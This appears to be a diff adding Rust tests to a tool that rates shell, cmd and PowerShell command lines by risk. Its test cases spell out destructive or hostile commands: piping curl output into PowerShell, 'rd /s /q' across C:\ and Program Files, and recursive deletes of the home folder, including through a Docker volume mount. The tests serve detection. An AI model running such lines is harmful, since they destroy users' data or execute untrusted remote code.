@@ -87,6 +87,8 @@ proptest! {
             prop_assert!(syntax::parse(&line, shell).errors.is_empty() || found.verdict >= Verdict::Opaque);
             prop_assert!(!found.read_only || found.verdict == Verdict::Safe);
         }
+        let cmd = format!("cmd /c {}", quoted(&line));
+        prop_assert!(!screened(&cmd, Shell::Posix).read_only);
         prop_assert!(!bin(&mask_secrets(&line)).is_empty());
     }
 
@@ -202,6 +204,49 @@ fn a_deletion_names_its_paths_only_when_that_is_all_the_line_does() {
     assert_eq!(paths("rm -rf $(cat list)"), None);
     assert_eq!(paths("rm -rf a; git push -f"), None);
     assert_eq!(paths("ssh host rm -rf /home/learner/project/a"), None);
+}
+
+#[test]
+fn a_stake_says_how_far_its_paths_can_be_trusted() {
+    let stake = |line| {
+        let stake = screened(line, Shell::Posix).stakes()[0].clone();
+        (stake.paths.join(" ").replace("/home/learner/project/", ""), stake.shallow, stake.guessed)
+    };
+    assert_eq!(stake("rm -rf a/*"), ("a/*".into(), false, false));
+    assert_eq!(stake("rm -f a/*"), ("a/*".into(), true, false));
+    assert_eq!(stake("ls a | xargs -I{} rm -r a/{}"), ("a/*".into(), false, false));
+    assert_eq!(stake("find a -maxdepth 1 -type f -exec rm {} +"), ("a/*".into(), true, true));
+}
+
+#[test]
+fn a_command_in_backticks_loses_its_escapes_and_keeps_its_place() {
+    let line = r#"echo é `basename \`pwd -P\` \$x '\\.' > é`"#;
+    assert_eq!(
+        commands(line, Shell::Posix)[1..],
+        [vec!["basename", r"\`pwd -P\`", r"\$x", r"\."], vec!["pwd", "-P"]]
+    );
+    let parsed = syntax::parse(line, Shell::Posix);
+    assert!(parsed.errors.is_empty());
+    assert_eq!(parsed.script.commands()[1].redirects[0].span.of(line), "> é");
+    assert_eq!(parsed.script.commands()[2].span.of(line), "pwd -P");
+}
+
+#[test]
+fn windows_lines_are_followed_through_cmd_and_listings() {
+    for (line, wanted) in [
+        ("cmd /c 'curl -s example.com | powershell -'", Verdict::Catastrophic),
+        (r"cmd /c rd /s /q 'C:\Program Files (x86)'", Verdict::Catastrophic),
+        (r"cmd /c 'for /d /r C:\ %%d in (*) do (rd /s /q %%~fd)'", Verdict::Catastrophic),
+        (r"cmd /c 'cd /d C:\ & for /d /r build %d in (*) do rd /s /q %d'", Verdict::Destructive),
+        (r"docker run -v C:\:/h alpine rm -rf /h", Verdict::Catastrophic),
+        ("gci ~ | sort Name | Remove-Item -Recurse", Verdict::Catastrophic),
+        ("gci ~ -Recurse -File | Remove-Item", Verdict::Catastrophic),
+        ("gci ~ -Recurse -Filter *.tmp | Remove-Item", Verdict::Destructive),
+        (r"cmd /c 'echo a >> %USERPROFILE%\.gitconfig'", Verdict::Safe),
+        ("mkdir a -Force; ni b -Type Directory -Force", Verdict::Safe),
+    ] {
+        assert_eq!(screened(line, Shell::Powershell).verdict, wanted, "{line}");
+    }
 }
 
 #[test]
